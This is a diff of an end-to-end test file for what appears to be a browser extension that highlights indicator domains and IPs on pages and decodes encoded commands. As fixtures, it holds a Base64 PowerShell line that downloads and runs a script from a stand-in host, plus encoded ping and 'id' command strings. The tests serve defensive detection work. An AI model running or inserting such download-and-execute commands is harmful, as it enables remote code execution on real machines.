@@ -7,6 +7,7 @@ import {
   currentText,
   expect,
   expectPainted,
+  expectTexts,
   expectToEmpty,
   exported,
   pointAt,
@@ -17,7 +18,7 @@ import { ENRICH, reply } from './support/stage';
 const ENCODED = Buffer.from("iwr 'http://drop.example/a.ps1' | iex; ping bad.example", 'utf16le').toString('base64');
 
 test("a component's slots are apart, unless they touch on the screen", async ({ spoor }) => {
-  await spoor.connect(['198.51.100.77', 'bad.example', 'whole.example', 'tag.example']);
+  await spoor.connect(['198.51.100.77', 'bad.example', 'whole.example', 'tag.example', 'lit.example']);
   const component = (name, inner, light) =>
     `<${name}><template shadowrootmode=closed>${inner}</template>${light}</${name}>`;
   const cells = '<span style="margin-right:20px"><slot name=a></slot></span><span><slot name=b></slot></span>';
@@ -25,8 +26,9 @@ test("a component's slots are apart, unless they touch on the screen", async ({ 
   const page = await spoor.visit(`<p>${component('x-row', cells, '<b slot=a>198.51.100.7</b><b slot=b>7</b>')}
     <p>${component('x-row', cells, '<b slot=a>bad.example</b><b slot=b>Blocked</b>')}
     <p>${component('x-row', cells, '<b slot=a>whole</b><i slot=a>.example</i>')}
-    <p>${tag('tag.example')}${tag('New')}`);
-  await expectPainted(page, ['bad.example', 'whole.example', 'tag.example']);
+    <p>${tag('tag.example')}${tag('New')}
+    <p>${component('x-hl', '<slot></slot>', 'lit')}<!---->.example`);
+  await expectPainted(page, ['bad.example', 'whole.example', 'tag.example', 'lit.example']);
 });
 
 test('rows are read again when their style sheet comes late, or their class changes', async ({ spoor, stage }) => {
@@ -40,6 +42,9 @@ test('rows are read again when their style sheet comes late, or their class chan
   await expectPainted(page, ['first.example', 'late.example']);
   await page.evaluate(() => window.row.classList.add('cells'));
   await expectPainted(page, ['first.example', 'late.example', 'class.example']);
+  // As styles that are made in a script do, which no event announces.
+  await page.evaluate(() => document.styleSheets[0].insertRule('#row { display: block }'));
+  await expectPainted(page, ['first.example', 'late.example']);
 });
 
 async function expectSteps(spoor, page, texts, command) {
@@ -57,9 +62,10 @@ test('stepping follows the screen, through frames and into closed details', asyn
     await spoor.visit(`<p>a.bad.example</p>${frame(`b.bad.example${frame('c.bad.example', 'two')}d.bad.example`, 'one')}
     <div style="display:flex;flex-direction:column-reverse"><p>f.bad.example<p>e.bad.example</div>
     <details><summary>More</summary><details><p>g.bad.example</details></details><p hidden>hidden.bad.example</p>
-    ${frame(frame('h.bad.example', 'two'), 'one')}`);
+    <details>${frame(frame('h.bad.example', 'two'), 'one')}</details>`);
   await expect.poll(() => spoor.badge(page)).toBe('9');
   await expectSteps(spoor, page, 'abcdefgha');
+  await expect(page.locator('details:not([open])')).toHaveCount(0);
   await expectSteps(spoor, page, 'hgfedcba', 'previous-match');
   const panel = await spoor.panel('Page', page);
   await button(panel, 'hidden[.]bad[.]example').click();
@@ -87,6 +93,26 @@ test('stepping goes through all of a virtualised grid, and then starts at its to
   await expectSteps(spoor, page, names.toReversed(), 'previous-match');
 });
 
+test('a grid with no match drawn is searched in its turn, from either side', async ({ spoor, stage }) => {
+  await spoor.connect(['bad.example']);
+  const lines = Array.from({ length: 60 }, (_, at) => ([30, 55].includes(at) ? `h${at}.bad.example` : 'allowed'));
+  const page = await spoor.open(await componentPage(stage, 'grid', lines));
+  await page.evaluate(() => document.body.append('x.bad.example'));
+  await expect.poll(() => spoor.badge(page)).toBe('1+');
+  await expectSteps(spoor, page, ['h30', 'h55', 'x', 'h30']);
+  await expectSteps(spoor, page, ['x', 'h55', 'h30'], 'previous-match');
+});
+
+test('on a quiet site, a step takes the focus off the control that Enter would press', async ({ spoor }) => {
+  await spoor.connect(['bad.example']);
+  await spoor.set({ defaultSiteMode: 'quiet' });
+  const page = await spoor.visit('<p>bad.example</p><button autofocus>Delete</button>');
+  await expect.poll(() => spoor.badge(page)).toBe('1');
+  await expect(button(page, 'Delete')).toBeFocused();
+  await spoor.nextMatch(page);
+  await expect(button(page, 'Delete')).not.toBeFocused();
+});
+
 test("Enter after a step enriches the match behind a modal dialog, and does not press the dialog's button", async ({
   spoor,
   stage,
@@ -110,7 +136,7 @@ test('a value under a link that covers its row has a card beside it, at any zoom
   await spoor.connect(['bad.example', 'under.example']);
   const page =
     await spoor.visit(`<style>html { zoom: 1.5 } div { position: relative; margin: 40px } a::after, i { content: ''; position: absolute; inset: 0 }</style>
-    <div><a href=/alerts/7>Open</a> <span>bad.example</span></div><div>under.example<i style="background:white"></i></div>`);
+    <div><a href=/alerts/7 style="background:blue">Open</a> <span>bad.example</span></div><div>under.example<i style="background:white"></i></div>`);
   await expectPainted(page, ['bad.example', 'under.example']);
   const [card, point, covered] = [
     await cardOn(page),
@@ -185,4 +211,23 @@ test('what an encoded command holds is listed, counted and can be right-clicked'
   await expect(
     await spoor.enrichAt(page, await pointAt(page, ENCODED.slice(0, 20))).then((view) => view.locator('main')),
   ).toContainText('2 indicators');
+});
+
+test('Base64 is read whole over its lines and beside other values, and a token is left alone', async ({ spoor }) => {
+  await spoor.connect(['198.51.100.7']);
+  const encode = (text, alphabet = 'base64') => Buffer.from(text).toString(alphabet);
+  // The first line ends one digit short of the address.
+  const lines = (end) => encode(`${'echo now; ping'.padEnd(45)}198.51.100.7${end} && id`).match(/.{1,76}/g);
+  const token = [
+    { alg: 'RS256', kid: 'one' },
+    { iss: 'https://idp.example/a', upn: 'staff@corp.example' },
+  ].map((part) => encode(JSON.stringify(part), 'base64url'));
+  const page =
+    await spoor.visit(`<p>${lines(1).join('<br>')}<pre>&gt; ${lines(2).join('\n&gt; ')}</pre><p>'${lines(3).join("' + '")}'
+    <p>${'ab'.repeat(32)} ${encode('ping -c1 198.51.100.74 now')}<p>Bearer ${token.join('.')}.c2lnbmF0dXJlLW9mLWl0`);
+  const rows = (await spoor.panel('Page', page)).getByRole('listitem').locator('.reveal');
+  await expectTexts(
+    () => rows.allTextContents(),
+    ['ab'.repeat(32), ...[1, 2, 3, 4].map((end) => `198[.]51[.]100[.]7${end}`)],
+  );
 });
